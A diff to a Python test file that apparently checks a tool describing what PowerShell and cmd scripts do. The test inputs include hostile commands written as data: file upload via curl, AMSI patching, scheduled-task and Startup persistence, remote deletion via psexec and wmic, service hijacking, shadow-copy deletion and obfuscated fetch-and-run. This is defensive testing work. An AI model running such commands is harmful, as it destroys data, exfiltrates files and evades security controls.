@@ -218,6 +218,25 @@ LOAD = "[Reflection.Assembly]::Load([Convert]::FromBase64String($b))\n"
         ("[IO.File]::WriteAllText('b.dat', (Get-Content a.dat))", "Writes b.dat, with data from a.dat"),
         ("Set-Content a.txt 'Please read this note before you go on.'", 'saying "Please read this note'),
         (f'Set-Content a.vbs \'a = "{URL}" : b = "{URL}2"\'', f"whose text names {URL} and {URL}2"),
+        (f"curl -F file=@a.zip {URL}", f"Sends a.zip to {URL}"),
+        (f"irm {URL} -Method Delete", f"Asks for {URL} to be deleted"),
+        ("del /q a.txt b.txt", "Deletes a.txt, b.txt"),
+        ("Get-ChildItem C:\\A | Remove-Item", "Deletes files that it finds in C:\\A"),
+        ("tar -xf a.zip -C C:\\A", "Unpacks a.zip into C:\\A"),
+        ("schtasks /create /tn T /sc minute /ru bob /tr a.exe", "which runs a.exe as bob every 1 min"),
+        ("[IO.File]::WriteAllText([Environment]::GetFolderPath(7) + '\\a.txt', 1)", "in the Startup folder"),
+        ("$p = $k::Find($m, 'AmsiScanBuffer'); [Marshal]::Copy($b, 0, $p, 6)", "6 bytes over AmsiScanBuffer"),
+        ("Add-Type 'class A { void B() { c.DownloadData(d); } }'", "with which it can download a file"),
+        ("$t.GetMethod('CreateServiceA')", "(CreateServiceA), with which it can create or change services"),
+        ("$u = 'http' + $s, '://b.example.net/a'; iex $x", "Also names …://b.example.net/a"),
+        (
+            "==" + "QUJD" * 60,
+            "Is one block of 242 characters of data, with no command, and looks like base64 b",
+        ),
+        (
+            "function Get-A { <#\n.SYNOPSIS\nCounts.\n#> param([Alias('n')] $Name = ($b), $Top) [int] $c }",
+            'Get-A, which takes -Name -Top, and whose help says "Counts."',
+        ),
         ("Set-Clipboard -Value abc", "Puts abc on the clipboard"),
         ("(New-Object Net.HttpListener).Prefixes.Add('http://+:80/')", "Serves web requests at http://+:80/"),
         (LOAD + "[Demo.Tool]::Go('x', $y)", "Calls [Demo.Tool]::Go(x, …)"),
@@ -243,6 +262,40 @@ LOAD = "[Reflection.Assembly]::Load([Convert]::FromBase64String($b))\n"
 )
 def test_the_point_of_a_text_is_said(text, said):
     assert said in " ".join(told(text))
+
+
+@pytest.mark.parametrize(
+    ("text", "last"),
+    [
+        ("Invoke-Command -ComputerName pc2 { del a.txt }", "On pc2, deletes a.txt"),
+        ("Invoke-Command -Session $s { del a.txt }", "On another host, deletes a.txt"),
+        ("Invoke-Command -ComputerName pc2 { 1 }; del a.txt", "Deletes a.txt"),
+        ("psexec \\\\pc2 cmd /c del a.txt", "On pc2, deletes a.txt"),
+        ("psexec -s cmd /c del a.txt", "Deletes a.txt"),
+        ('wmic /node:pc2 process call create "cmd /c del a.txt"', "On pc2, deletes a.txt"),
+        (f'sc config Helper binPath= "{FILE}"', f"Changes the service Helper to run {FILE}"),
+        (f"sc \\\\pc2 create Helper binPath= {FILE}", f"Sets the service Helper on \\\\pc2 to run {FILE}"),
+        (f"schtasks /change /tn T /tr {FILE}", f"Changes a scheduled task named T to run {FILE}"),
+        ("Copy-Item a b; Copy-Item c d -WhatIf", "Copies a to b"),
+    ],
+)
+def test_nothing_is_told_as_done_here_that_is_done_elsewhere_later_or_not_at_all(text, last):
+    assert told(text)[-1] == last
+
+
+@pytest.mark.parametrize(
+    "listed",
+    ["'{}'.Split('@') | sort {{ Get-Random }}", "'{}'.Split($a + [char]64 + $b)"],
+)
+def test_a_list_of_addresses_is_known_when_shuffled_or_split_at_a_disguised_mark(listed):
+    urls = f"{URL}@{URL}2"
+    assert told(f"foreach ($u in {listed.format(urls)}) {{ iwr $u }}") == [f"Fetches {URL}, {URL}2"]
+
+
+def test_a_decoder_can_start_from_a_variable_that_nothing_set():
+    codes = ", ".join(str(ord(each)) for each in URL)
+    assert told(f"{codes} | % {{ $u = $u + [char]$_ }}; iwr $u") == [f"Fetches {URL}"]
+    assert told("$u = $u + '/a.txt'; iwr $u") == ["Fetches ${u}/a.txt"]
 
 
 def test_a_written_scripts_deeds_follow_its_write_once_and_name_its_file():
@@ -279,6 +332,15 @@ def test_an_uncalled_helper_is_not_named_beside_what_is_done():
         (
             f"irm {URL} -Method Post -Body a | Set-Content b.txt",
             f"Sends data to {URL} and writes the reply to b.txt",
+        ),
+        ('powershell -w hidden "iex $x"', "Runs text as PowerShell code (that code could not be worked out)"),
+        (
+            "Set-Content a.bat 'vssadmin delete shadows'",
+            "Writes a.bat, which, if run, deletes shadow copies or backups",
+        ),
+        (
+            "".join(f"iwr {URL}{n} -OutFile a{n}\n" for n in range(5)) + "schtasks /create /tn T /tr b.exe",
+            "Creates a scheduled task named T, which runs b.exe",
         ),
         ("Get-Process; iex $x", "Runs text as PowerShell code (that code could not be worked out)"),
     ],
